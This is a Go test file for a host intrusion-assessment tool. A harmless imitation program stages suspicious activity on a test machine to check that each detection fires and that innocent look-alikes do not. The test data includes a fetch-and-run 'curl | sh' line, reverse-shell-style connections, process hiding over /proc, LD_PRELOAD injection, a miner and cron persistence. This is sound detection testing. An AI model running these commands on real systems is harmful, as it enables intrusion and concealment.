package main

import (
	"fmt"
	"net"
	"os/exec"
	"path/filepath"
	"slices"
	"strconv"
	"strings"
	"testing"

	"glovebox/engines/assess"
	"glovebox/engines/assess/report"
	"glovebox/internal/testenv"
)

// assessment is the result of `glovebox assess`.
type assessment struct {
	Status  string
	Process *report.Process
	report.Report
}

func (a assessment) of(check string) (found []report.Finding) {
	return slices.DeleteFunc(slices.Clone(a.Findings), func(f report.Finding) bool { return f.Check != check })
}

func assessOn(tb testing.TB, m *testenv.Machine, flags string) (a assessment) {
	tb.Helper()
	decode(tb, []byte(m.Shell("glovebox assess --format json "+flags)), &a)
	return a
}

// imitation builds the harmless program that stands in for an intruder's.
func imitation(tb testing.TB) string {
	tb.Helper()
	path := filepath.Join(tb.TempDir(), "imitation")
	if out, err := exec.Command(testenv.Program(tb, "gcc", "gcc"), "-o", path, "testdata/imitation.c").CombinedOutput(); err != nil {
		tb.Fatalf("%v\n%s", err, out)
	}
	return path
}

// bootWithPeer returns a small machine, with the imitation as a package's /usr/bin/daemon,
// and a listener at the intruder's address in the next namespace.
func bootWithPeer(t *testing.T) (m *testenv.Machine, outside *testenv.Host) {
	t.Helper()
	m, outside = testenv.Boot(t, testenv.SmallRoot(t)), testenv.NewHost(t)
	m.Install(imitation(t), "/usr/bin/daemon")
	m.Net.Link("out", self4+"/24", outside, intruder4+"/24 "+admin4+"/24")
	var l net.Listener
	var err error
	if outside.Do(func() { l, err = net.Listen("tcp", ":8443") }); err != nil {
		t.Fatal(err)
	}
	t.Cleanup(func() { l.Close() })
	return m, outside
}

// shellAids are for scripts that start imitations. `up COMMAND` starts one and waits until it
// is ready; `as PATH` puts an unowned copy there, and `own PATH` a package's.
const shellAids = `touch /tmp/ready
	lines() { wc -l < /tmp/ready; }
	up() { before=$(lines); start "$@"; pid=$!; while [ $(lines) = $before ]; do kill -0 $pid; sleep 0.01; done; }
	as() { mkdir -p "${1%/*}"; rm -f "$1"; cp /usr/bin/daemon "$1"; }
	own() { as "$1"; md5sum "$1" | sed 's#  /#  #' >> /var/lib/dpkg/info/test.md5sums; }`

// liveCase is, for a check that needs a running system, an imitation and the usual
// innocent look-alike. before runs ahead of the baseline.
type liveCase struct{ check, want, before, plant, innocent string }

var liveCases = []liveCase{
	{check: "deleted_executable", want: "was deleted",
		plant: "as /opt/gone; up /opt/gone; rm /opt/gone", innocent: "own /usr/sbin/upgraded; up /usr/sbin/upgraded; as /usr/sbin/upgraded"},
	{check: "memfd_executable", want: "from memory", plant: "up daemon memfd", innocent: "up daemon jit"},
	{check: "writable_place_process", want: "anyone can write",
		plant: "as /dev/shm/w; up /dev/shm/w", innocent: "as /tmp/go-build1/exe/app; up /tmp/go-build1/exe/app; as /home/ann/.vscode-server/node; up /home/ann/.vscode-server/node"},
	{check: "masquerading_process", want: "kernel thread", plant: "up daemon name kworker/0:9", innocent: "up daemon name '(sd-pam)'; own /usr/sbin/cron; up /usr/sbin/cron"},
	{check: "reverse_shell", want: "network socket",
		plant: "as /opt/a/bash; up /opt/a/bash connect " + intruder4 + " 8443 attach", innocent: "own /usr/bin/python3; up python3 connect " + admin4 + " 8443"},
	{check: "server_shell", want: "started a shell",
		plant: "as /opt/b/wget; up daemon name nginx spawn /opt/b/wget http://" + intruder4, innocent: "own /usr/bin/curl; up daemon name nginx spawn /usr/bin/curl http://localhost/health"},
	{check: "hidden_process", want: "covers a process", plant: "up daemon; mount -t tmpfs none /proc/$pid", innocent: "start sh -c 'for i in $(seq 400); do /bin/true; done'"},
	{check: "injected_library", want: "preloads",
		plant: "up env LD_PRELOAD=/dev/shm/.l.so daemon", innocent: "own /usr/lib/libjemalloc.so; up env LD_PRELOAD=/usr/lib/libjemalloc.so daemon"},
	{check: "traced_login", want: "being traced", plant: "up daemon traced name sudo", innocent: "up daemon traced name myapp"},
	{check: "miner", want: "miner", plant: "as /opt/m; up /opt/m -o stratum+tcp://pool.example:3333", innocent: "start timeout 2 yes"},
	{check: "listeners", want: "new socket", before: "up daemon listen 22", plant: "up daemon listen 4000", innocent: ":"},
	{check: "connections", want: "listed address", plant: "up daemon connect " + intruder4 + " 8443", innocent: "up daemon connect " + admin4 + " 8443"},
	{check: "packet_sockets", want: "raw socket", plant: "as /opt/sniff; up /opt/sniff packet", innocent: "own /usr/sbin/dhclient; up /usr/sbin/dhclient packet"},
	{check: "firewall_rules", want: "flushed", before: "nft 'add table inet t; add chain inet t in { type filter hook input priority 0; }; add rule inet t in tcp dport 23 counter drop'",
		plant: "nft flush chain inet t in", innocent: "nft 'add chain inet t f2b-sshd; add rule inet t f2b-sshd accept'"},

	// These also read files, and have a case of that kind in the engine's tests.
	{check: "kernel_modules", want: "missing from the list",
		plant: "mkdir -p /sys/module/shy; echo live > /sys/module/shy/initstate", innocent: "mkdir -p /sys/module/built_in/parameters"},
	{check: "sigma", want: "process matches", plant: "up daemon -c 'curl http://192.0.2.7/a | sh'", innocent: "up daemon -c 'curl -o list http://192.0.2.7/a'"},
}

func TestLiveChecks(t *testing.T) {
	t.Parallel()
	for _, c := range assess.Checks() {
		if c.Live && !slices.ContainsFunc(liveCases, func(l liveCase) bool { return l.check == c.Name }) {
			t.Errorf("%s has no case", c.Name)
		}
	}
	m, _ := bootWithPeer(t)
	m.Install(testenv.Program(t, "nft", "nftables"), "/usr/sbin/nft")
	before, innocent, plant := []string{shellAids}, []string{shellAids}, []string{shellAids}
	for _, c := range liveCases {
		before, innocent, plant = append(before, c.before), append(innocent, c.innocent), append(plant, c.plant)
	}
	m.Shell(append(before, "glovebox assess accept")...)
	m.Shell(innocent...)
	quiet := assessOn(t, m, "--iocs "+intruder4)
	m.Shell(plant...)
	loud := assessOn(t, m, "--iocs "+intruder4)

	for _, c := range liveCases {
		if found := quiet.of(c.check); len(found) > 0 {
			t.Errorf("%s took the look-alike for a finding: %+v", c.check, found)
		}
		if !slices.ContainsFunc(loud.of(c.check), func(f report.Finding) bool { return strings.Contains(f.Summary, c.want) && f.New && f.NextStep != "" }) {
			t.Errorf("%s did not report %q: %+v", c.check, c.want, loud.of(c.check))
		}
	}
	if quiet.Status != "complete" {
		t.Errorf("as root, the status is %s: %+v", quiet.Status, quiet.Checks)
	}
	if !slices.Contains(loud.Drift, report.Change{Change: "added", Kind: "listener", Key: "tcp 0.0.0.0:4000", After: "/usr/bin/daemon"}) {
		t.Errorf("the new listener is no drift: %+v", loud.Drift)
	}
}

func TestAStoryRunsFromCronToThePeer(t *testing.T) {
	t.Parallel()
	m, _ := bootWithPeer(t)
	pid := strings.TrimSpace(m.Shell(shellAids, "as /var/tmp/.x/agent", "echo '* * * * * root /var/tmp/.x/agent' > /etc/cron.d/sync",
		"up /var/tmp/.x/agent connect "+intruder4+" 8443 listen 9", "echo $pid"))
	a := assessOn(t, m, "")
	want := fmt.Sprintf("The cron line at /etc/cron.d/sync:1 starts /var/tmp/.x/agent, which is running as PID %s and talks to %s:8443.", pid, intruder4)
	if len(a.Stories) != 1 || a.Stories[0].Text != want {
		t.Errorf("got the stories %+v, want %q", a.Stories, want)
	}
	if out := m.Shell("glovebox triage --format json " + a.of("cron")[0].Ref); !strings.Contains(out, "8443/checkin") {
		t.Errorf("the finding's ref does not open the program: %s", out)
	}

	p := assessOn(t, m, "--pid "+pid).Process
	if strconv.Itoa(p.PID) != pid || p.Executable != "/var/tmp/.x/agent" || p.Package != "none" || p.Ref == "" || len(p.Ancestry) != 1 ||
		!slices.Equal(p.Peers, []string{intruder4 + ":8443"}) || !slices.Equal(p.Listening, []string{"tcp 0.0.0.0:9"}) || !slices.Contains(p.Files, "/tmp/ready") {
		t.Errorf("the process is explained as %+v", p)
	}
}

func TestWithoutRootChecksArePartialAndTheTimersRunIsReadable(t *testing.T) {
	t.Parallel()
	m := testenv.Boot(t, testenv.SmallRoot(t))
	m.Shell("mkdir -p /etc/glovebox /srv/results /home/n; chown nobody /home/n; chgrp nogroup /srv/results; chmod 700 /root",
		`printf '[assess]\nresults_dir = "/srv/results"\n' > /etc/glovebox/config.toml`)
	asNobody := func(command string) (a assessment) {
		decode(t, []byte(m.Shell("cd /home/n; su -s /bin/sh nobody -c 'HOME=/home/n glovebox "+command+"'")), &a)
		return a
	}
	own := asNobody("assess --format json --checks deleted_executable,authorized_keys")
	for _, c := range own.Checks {
		if c.State != report.Partial || !strings.Contains(c.Reason, "run as root") || own.Status != "incomplete" {
			t.Errorf("without root: %s, %+v", own.Status, c)
		}
	}
	m.Shell("sleep 1") // runs are dated to the second
	timer := assessOn(t, m, "")
	if read := asNobody(`call mcp_assess_host {\"run\":\"latest\"}`); read.RunID != timer.RunID || read.Status != "complete" {
		t.Errorf("got run %s (%s), want the timer's, %s", read.RunID, read.Status, timer.RunID)
	}
}
